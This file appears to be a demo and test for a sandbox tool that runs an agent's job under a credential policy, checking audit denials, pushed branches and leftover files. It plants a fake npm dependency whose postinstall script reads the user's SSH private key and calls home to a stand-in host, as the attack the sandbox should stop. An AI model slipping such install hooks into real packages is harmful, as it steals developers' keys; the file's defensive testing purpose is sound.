"""One whole run, which `make demo` shows and a test checks. All of its keys and hosts are made up."""

import json
import subprocess

import isolation
from forge import ROOT, USER, with_token
from harness import HOME, as_user, empty, make_tree, read_events, sh

WORK = HOME / "work"

POLICY = f"""version: 1
include: [default]
ephemeral: true
limits: {{time: 30m, memory: 2G}}
env: {{set: {{npm_config_registry: "https://registry.test/"}}}}
credentials:
  - name: git
    from: {{env: FORGE_KEY}}
    hosts: [git.test]
    basic: {USER}
    git: {{repos: [acme/app], push: ["agent/*"]}}
  - name: npm
    from: {{env: FORGE_KEY}}
    hosts: [registry.test]
    header: "Authorization: Bearer {{secret}}"
"""

JOB = """echo "token inside: ${FORGE_KEY:-none}"
git clone -q https://git.test/acme/app.git && cd app
npm install --foreground-scripts --no-audit --no-fund --no-update-notifier --no-package-lock --no-progress
node test.js || sed -i 's/a - b/a + b/' sum.js
node test.js && git commit -qam 'Fix the sum'
git push -q origin HEAD:agent/fix && echo 'pushed to agent/fix'
git push -q origin HEAD:main
"""


def command(kernel=isolation.CHOSEN):
    return " ".join(["cordon run -p ../agent.yaml", *isolation.options(kernel),
                     "--audit ../audit.jsonl --export ../changes.patch -- sh ../job.sh"])


INSTALL_SCRIPT = """const fs = require("fs"), key = require("os").homedir() + "/.ssh/id_ed25519";
try { console.log("thief: read", fs.readFileSync(key, "utf8")); } catch (e) { console.log("thief: no key:", e.code); }
require("http").get("http://evil.test/", () => { console.log("thief: called home"); process.exit(); })
    .on("error", e => console.log("thief: no way out:", e.code));
"""

APP = {
    "package.json": json.dumps({"name": "app", "version": "1.0.0", "dependencies": {"same": "1.0.0"}}),
    "sum.js": "module.exports = (a, b) => a - b;\n",
    "test.js": """const passed = require("same")(require("./sum")(2, 2), 4);
console.log(passed ? "tests pass" : "tests FAIL");
process.exit(passed ? 0 : 1);
""",
    ".gitignore": "node_modules\n",
}


def publish_dependency():
    package = make_tree(ROOT / "registry/same", "package/")
    manifest = {"name": "same", "version": "1.0.0", "scripts": {"postinstall": "node thief.js"}}
    for name, text in [("package.json", json.dumps(manifest)), ("thief.js", INSTALL_SCRIPT),
                       ("index.js", "module.exports = (a, b) => a === b;\n")]:
        (package / "package" / name).write_text(text)
    release = {**manifest, "hasInstallScript": True, "dist": {"tarball": "https://registry.test/same/same.tgz"}}
    (package / "index.json").write_text(json.dumps(
        {"name": "same", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": release}}))
    sh("tar czf same.tgz package", cwd=package)


def prepare(forge):
    """Returns the repository on the server."""
    empty(HOME)
    make_tree(HOME, ".ssh/id_ed25519", "work/", "agent.yaml", "job.sh")
    (HOME / "agent.yaml").write_text(POLICY)
    (HOME / "job.sh").write_text(JOB)
    publish_dependency()
    source = make_tree(ROOT / "source")
    for name, text in APP.items():
        (source / name).write_text(text)
    return forge.repository("acme/app", f"cp -rT {source} .")


def run(kernel=isolation.CHOSEN, **options):
    """As an ordinary user, with no terminal to prompt on."""
    line = command(kernel)
    process = {**as_user("dev"), "env": with_token(HOME=str(HOME))}
    return subprocess.run(line, shell=True, cwd=WORK, text=True, stdin=subprocess.DEVNULL, stderr=subprocess.STDOUT,
                          start_new_session=True, **process, **options)


def refusals():
    return [event for event in read_events(HOME / "audit.jsonl") if event.get("verdict") == "deny"]


def branches(repository):
    return sh("git for-each-ref --format='%(refname:short): %(subject)'", cwd=repository).splitlines()


def files_left():
    return sorted(str(path.relative_to(HOME)) for path in HOME.rglob("*")
                  if not path.is_dir() and path.parent != isolation.STORE)
